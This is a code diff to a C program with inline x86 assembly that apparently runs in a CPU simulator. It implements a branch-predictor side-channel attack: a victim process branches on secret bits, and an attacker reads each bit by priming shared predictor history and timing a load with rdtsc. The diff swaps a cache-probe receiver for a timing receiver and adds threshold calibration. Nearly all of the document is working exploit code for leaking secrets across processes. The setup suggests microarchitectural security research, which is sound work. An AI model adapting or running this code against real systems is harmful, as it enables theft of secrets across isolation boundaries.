@@ -3,7 +3,7 @@
 #include <stdio.h>
 #include <unistd.h>
 
-#include "../common/user_victim.h"
+#include "../common/attack.h"
 #include "m5ops.h"
 #include "tasks.h"
 
@@ -11,31 +11,43 @@ enum { BITS = 8 * SECRET_BYTES, REPEATS = 10, VOTES = 3, SAME_HISTORY = 200 };
 
 static int requests[2];
 static int replies[2];
+static const volatile uint8_t one = 1;
 
-/* if (*byte & mask) touch(line). So many turns of a loop before it decide its history. */
-void branch_on(const volatile uint8_t* byte, unsigned mask, const uint8_t* line, unsigned turns);
+/*
+ * Branches on `*byte & mask`, and returns the ticks until a load behind that branch has its data.
+ * So many turns of a loop before the branch decide its history.
+ */
+unsigned branch_on(const volatile uint8_t* byte, unsigned mask, unsigned turns);
 __asm__(".text; .balign 64; .type branch_on, @function\n"
-        "branch_on: decl %ecx\n"
+        "branch_on: decl %edx\n"
         "           jnz branch_on\n"
+        "           lfence\n"
+        "           rdtsc\n"
+        "           movl %eax, %ecx\n"
+        "           lfence\n"
         "           .nops 16\n"
         "           testb %sil, (%rdi)\n"
         "           jnz 1f\n"
+        "           .nops 4\n"
+        "1:         movzbl (%rdi), %eax\n"
         "           lfence\n"
-        "           ret\n"
-        "           .nops 16\n"
-        "1:         movzbl (%rdx), %eax\n"
+        "           rdtsc\n"
+        "           subl %ecx, %eax\n"
         "           ret\n"
         ".size branch_on, . - branch_on");
 
+static void teach(const volatile uint8_t* byte, unsigned mask) {
+    for (int n = 0; n < REPEATS; ++n) branch_on(byte, mask, SAME_HISTORY);
+}
+
 static void be_victim(void) {
-    static uint8_t secret[SECRET_BYTES], own_line[1];
+    static uint8_t secret[SECRET_BYTES];
     close(requests[1]);
     read_secret(secret);
     wp_watch(secret, sizeof secret);
     unsigned bit = 0;
     for (long served = 1; read(requests[0], &bit, sizeof bit) == sizeof bit; ++served) {
-        for (int n = 0; n < REPEATS; ++n)
-            branch_on(&secret[bit / 8 % SECRET_BYTES], 1U << bit % 8, own_line, SAME_HISTORY);
+        teach(&secret[bit / 8 % SECRET_BYTES], 1U << bit % 8);
         if (write(replies[1], &served, sizeof served) != sizeof served) break;
     }
     _exit(0);
@@ -49,37 +61,51 @@ static long ask_victim(unsigned bit) {
     return served;
 }
 
-static bool is_predicted_taken(const uint8_t* line) {
-    static volatile uint8_t zero[64] __attribute__((aligned(64)));
-    static const uint8_t one = 1;
-    /* A branch that the BTB has lost is never predicted. Under another history, this brings it
-     * back. */
-    branch_on(&one, 1, &one, 1);
-    (void)*(const volatile uint8_t*)line; /* for its translation */
-    flush_line(line);
-    flush_line(zero);
-    branch_on(zero, 1, line, SAME_HISTORY);
-    return is_cached(line);
+/* The branch falls through, and the load is late if the predictor says otherwise. */
+static unsigned probe(void) {
+    /* A branch that the BTB has lost is never predicted. Under another history, this restores it.
+     */
+    branch_on(&one, 1, 1);
+    return branch_on(&one, 0, SAME_HISTORY);
+}
+
+/* Finds the time that tells the two predictions apart, and then sends known bits. */
+static bool self_test(unsigned* threshold) {
+    enum { SENT = 16, NEEDED = 14 }; /* noise may spoil some */
+    unsigned times[SENT], quickest[2] = {~0U, ~0U}, carried = 0;
+    for (unsigned n = 0; n < 2 * SENT; ++n) {
+        teach(&one, n % 2);
+        times[n % SENT] = probe();
+    }
+    for (unsigned n = 0; n < SENT; ++n)
+        if (times[n] < quickest[n % 2]) quickest[n % 2] = times[n];
+    *threshold = (quickest[0] + quickest[1]) / 2;
+    for (unsigned n = 0; n < SENT; ++n) carried += (times[n] > *threshold) == n % 2;
+    printf("channel: %s (the load takes %u ticks, or %u after a misprediction; %u of %d bits "
+           "carried)\n",
+           carried >= NEEDED ? "ok" : "broken", quickest[0], quickest[1], carried, SENT);
+    return carried >= NEEDED;
 }
 
 int main(void) {
     require_simulator();
     pin_to(0);
     if (pipe(requests) != 0 || pipe(replies) != 0) err(1, "pipe");
-    const uint8_t* probe = share_pages()->probe;
     const pid_t victim = fork();
     if (victim < 0) err(1, "fork");
     if (victim == 0) be_victim();
     close(replies[1]);
-    if (!channel_self_test(probe)) return 0;
+    unsigned threshold = 0;
+    if (!self_test(&threshold)) return 0;
 
     unsigned votes[BITS] = {0};
     long served = 0;
     m5_work_begin(0, 0);
     for (unsigned bit = 0; bit < BITS; ++bit)
         for (int n = 0; n < VOTES; ++n) {
+            teach(&one, 0); /* a branch that is never taken may never reach the predictor */
             served = ask_victim(bit);
-            votes[bit] += is_predicted_taken(probe);
+            votes[bit] += probe() > threshold;
         }
     m5_work_end(0, 0);
 
